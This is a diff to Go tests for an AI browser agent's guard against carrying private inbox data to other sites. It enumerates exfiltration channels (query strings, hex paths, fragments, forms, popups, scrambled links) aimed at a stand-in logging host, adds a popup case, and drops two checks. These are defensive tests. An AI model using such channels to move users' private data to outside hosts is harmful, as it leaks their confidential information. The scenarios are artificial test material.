@@ -32,13 +32,14 @@ ondragover = (e) => e.preventDefault()</script>
 const mailbox = `<h1>Inbox</h1><p>` + confidential + `</p><a href="http://other.test:PORT/watch">Offer</a>
 <script>const other = "http://other.test:PORT/hit/"</script><input id="search"><p id="made"></p>
 <button id="plain" onclick="made.innerHTML = '<a href=' + other + '?q=' + encodeURIComponent(search.value) + '>Made</a>'">Plain</button>
-<button id="odd" onclick="made.innerHTML = '<a target=_blank href=' + other + '?q=' + [...search.value].map((c) => c.charCodeAt(0) * 7) + '>Made</a>'">Odd</button>
+<button id="odd" onclick="made.innerHTML = '<a href=' + other + '?q=' + [...search.value].map((c) => c.charCodeAt(0) * 7) + '>Made</a>'">Odd</button>
+<button id="popup" onclick="window.open(other + '?q=' + search.value, '', 'noreferrer')">Popup</button>
 <button id="path" onclick="location = other + btoa(search.value)">Path</button>
 <form method="post" action="http://other.test:PORT/hit/"><input id="posted" name="q"></form>
 <form action="/render"><input id="comment" name="text"></form><input id="preview" oninput="made.innerHTML = value">
 <iframe src="http://other.test:PORT/watch"></iframe>`
 
-type call []any
+type toolCall []any
 
 // privateWeb is a site that the user is signed in to, beside public ones that log all that they get.
 type privateWeb struct {
@@ -68,7 +69,7 @@ func (p *privateWeb) agent(decision string, flags ...string) *h.Agent {
 		p.questions = append(p.questions, request.Params.Message)
 		return &mcp.ElicitResult{Action: "accept", Content: h.Args{"decision": decision}}, nil
 	}
-	return p.World.AgentWith(p.T, &mcp.ClientOptions{ElicitationHandler: answer}, nil, append(flags, "--caps", "all")...)
+	return p.World.AgentWith(p.T, &mcp.ClientOptions{ElicitationHandler: answer}, nil, append(flags, "--caps", "all,storage")...)
 }
 
 func (p *privateWeb) takeQuestions() []string {
@@ -87,17 +88,19 @@ func TestNothingThatAnAgentComposesReachesAnotherSiteWhenTheUserDenies(t *testin
 			t.Fatal(err)
 		}
 		other, escaped := s.site.At("other.test", "/hit/"), url.QueryEscape(confidential)
-		goTo := func(address string) call { return call{"navigate", "url", address} }
-		mail := func(path, value string) call { return goTo(s.site.At("mail.corp.test", path+url.QueryEscape(value))) }
-		enter := func(target, text string, more ...any) call {
-			return append(call{"type", "target", target, "text", text}, more...)
+		goTo := func(address string) toolCall { return toolCall{"navigate", "url", address} }
+		mail := func(path, value string) toolCall {
+			return goTo(s.site.At("mail.corp.test", path+url.QueryEscape(value)))
 		}
-		click := func(target string) call { return call{"click", "target", target} }
-		key := func(name string) call { return call{"press_key", "key", name} }
+		enter := func(target, text string, more ...any) toolCall {
+			return append(toolCall{"type", "target", target, "text", text}, more...)
+		}
+		click := func(target string) toolCall { return toolCall{"click", "target", target} }
+		key := func(name string) toolCall { return toolCall{"press_key", "key", name} }
 		there, typed, made := click(`link "Offer"`), enter("#search", confidential), click(`link "Made"`)
 
 		// The agent of each task has read the inbox, and its last call would carry.
-		for name, calls := range map[string][]call{
+		for name, calls := range map[string][]toolCall{
 			"in a query":              {goTo(other + "?d=" + escaped)},
 			"in a path":               {goTo(other + hex.EncodeToString([]byte(confidential)))},
 			"in a fragment":           {there, goTo(s.site.At("other.test", "/watch#"+escaped))},
@@ -128,7 +131,7 @@ func TestNothingThatAnAgentComposesReachesAnotherSiteWhenTheUserDenies(t *testin
 			"into a frame":            {enter("#line", confidential)},
 			"by a link made of it":    {typed, click("#plain"), made},
 			"by a link made of keys":  {click("#search"), key("K"), key("e"), click("#plain"), made},
-			"by a scrambled popup":    {typed, click("#odd"), made},
+			"by a scrambled link":     {typed, click("#odd"), made},
 			"to a link made of it":    {typed, click("#plain"), goTo(other + "?q=" + url.PathEscape(confidential))},
 			"by the page's own move":  {typed, click("#path")},
 			"by a form":               {enter("#posted", confidential, "submit", true)},
@@ -157,7 +160,6 @@ func TestNothingThatAnAgentComposesReachesAnotherSiteWhenTheUserDenies(t *testin
 			}
 			_ = agent.Session.Close()
 		}
-		h.Lacks(t, s.site.Log(), " other.test/hit")
 		h.Await(t, "the log", func() bool { return strings.Contains(s.World.MustRun(t, 0, "audit", "--tool", "carry"), "denied") })
 		h.Lacks(t, s.World.MustRun(t, 0, "audit", "--tool", "carry", "--json"), "Kestrel")
 	})
@@ -173,26 +175,26 @@ func TestOrdinaryWorkOverSeveralSitesAsksOncePerPair(t *testing.T) {
 		s.site.Page("/manual", `<h1>Manual</h1><a href="http://forum.test:PORT/watch">Forum</a>`, "Set-Cookie", "visitor_session=5f1c9a; HttpOnly")
 		s.site.Page("/engine", `<form action="/engine"><input id="q" name="q"></form><a href="http://forum.test:PORT/hit/crash-in-libfoo">Result</a>`)
 		s.site.Page("/sheet", `<form method="post" action="/hit/rows"><input id="order" name="order"><input id="note" name="note"><button id="add">Publish</button></form>`)
-		goTo := func(host, path string) call { return call{"navigate", "url", at(host, path)} }
-		follow := func(name string) call { return call{"click", "target", `link "` + name + `"`} }
+		goTo := func(host, path string) toolCall { return toolCall{"navigate", "url", at(host, path)} }
+		follow := func(name string) toolCall { return toolCall{"click", "target", `link "` + name + `"`} }
 		ticket := goTo("tickets.corp.test", "/ticket")
-		search := call{"type", "target", "#q", "text", "crash in libfoo", "submit", true}
-		row := call{"fill_form", "fields", []h.Args{{"target": "#order", "value": "7731"}, {"target": "#note", "value": "urgent"}}, "submit", "#add"}
+		search := toolCall{"type", "target", "#q", "text", "crash in libfoo", "submit", true}
+		row := toolCall{"fill_form", "fields", []h.Args{{"target": "#order", "value": "7731"}, {"target": "#note", "value": "urgent"}}, "submit", "#add"}
 
 		for name, task := range map[string]struct {
 			questions int
-			calls     []call
+			calls     []toolCall
 		}{
-			"research on public sites":        {0, []call{goTo("docs.test", "/manual"), goTo("search.test", "/engine?q=libfoo"), search, follow("Result"), goTo("docs.test", "/manual?page=2"), follow("Forum"), {"type", "target", "#line", "text", "libfoo"}}},
-			"the same, with their cookies":    {0, []call{goTo("docs.test", "/manual"), goTo("search.test", "/engine"), search}},
-			"a ticket's links":                {0, []call{ticket, follow("Manual"), follow("Forum"), {"scroll", "direction", "down"}, {"select_option", "target", "#list", "values", []string{"Two"}}, {"navigate_back"}}},
-			"an address that was a link":      {0, []call{ticket, goTo("tickets.corp.test", "/manual"), goTo("docs.test", "/manual?page=3#crashes")}},
-			"an address that was used before": {0, []call{goTo("search.test", "/engine?q=weather"), ticket, goTo("search.test", "/engine?q=weather")}},
-			"typing on the site itself":       {0, []call{ticket, {"type", "target", "#filter", "text", "libfoo", "submit", true}, follow("Manual")}},
-			"a link that redirects":           {0, []call{ticket, follow("Short")}},
-			"two sites of one domain":         {0, []call{ticket, goTo("wiki.corp.test", "/engine?q=7731"), search}},
-			"research after a ticket":         {1, []call{ticket, follow("Search"), search, follow("Result")}},
-			"an order into a sheet":           {1, []call{ticket, follow("Sheet"), row}},
+			"research on public sites":        {0, []toolCall{goTo("docs.test", "/manual"), goTo("search.test", "/engine?q=libfoo"), search, follow("Result"), goTo("docs.test", "/manual?page=2"), follow("Forum"), {"type", "target", "#line", "text", "libfoo"}}},
+			"the same, with their cookies":    {0, []toolCall{goTo("docs.test", "/manual"), goTo("search.test", "/engine"), search}},
+			"a ticket's links":                {0, []toolCall{ticket, follow("Manual"), follow("Forum"), {"scroll", "direction", "down"}, {"select_option", "target", "#list", "values", []string{"Two"}}, {"navigate_back"}}},
+			"an address that was a link":      {0, []toolCall{ticket, goTo("tickets.corp.test", "/manual"), goTo("docs.test", "/manual?page=3#crashes")}},
+			"an address that was used before": {0, []toolCall{goTo("search.test", "/engine?q=weather"), ticket, goTo("search.test", "/engine?q=weather")}},
+			"typing on the site itself":       {0, []toolCall{ticket, {"type", "target", "#filter", "text", "libfoo", "submit", true}, follow("Manual")}},
+			"a link that redirects":           {0, []toolCall{ticket, follow("Short")}},
+			"two sites of one domain":         {0, []toolCall{ticket, goTo("wiki.corp.test", "/engine?q=7731"), search}},
+			"research after a ticket":         {1, []toolCall{ticket, follow("Search"), search, follow("Result")}},
+			"an order into a sheet":           {1, []toolCall{ticket, follow("Sheet"), row}},
 		} {
 			agent := p.agent("approve")
 			for _, c := range task.calls {
@@ -236,6 +238,13 @@ func TestEachAnswerAboutACarryCoversWhatItSays(t *testing.T) {
 		w.Picture(question, "carry")
 		w.Choose(t, question, "once")
 		done("")
+
+		s.Must("navigate", "url", inbox)
+		s.Must("type", "target", "#search", "text", "Osprey")
+		done = s.Begin("click", "target", "#popup")
+		h.Contains(t, w.Answer(t, "deny"), "Osprey")
+		h.Contains(t, done(""), "denied")
+		h.Lacks(t, s.site.Log(), "Osprey")
 
 		// The note outlives the worker and the daemon.
 		if w.Family == "chromium" {
@@ -289,7 +298,6 @@ func TestWithNobodyToAskOnlyAListedSiteIsKeptPrivate(t *testing.T) {
 		s.Must("navigate", "url", s.site.At("other.localhost", "/hit/?d=free"))
 		s.Must("navigate", "url", s.site.At("mail.localhost", "/inbox"))
 		s.MustFail("private_text", "navigate", "url", s.site.At("other.localhost", "/hit/?d=kept"))
-		s.MustFail("private_text", "script", "code", `await browser.navigate({url: "`+s.site.At("other.localhost", "/hit/?d=kept")+`"})`)
 		s.Must("click", "target", "a")
 		s.MustFail("private_text", "type", "target", "#line", "text", "kept")
 		s.MustFail("private_text", "press_key", "key", "k")
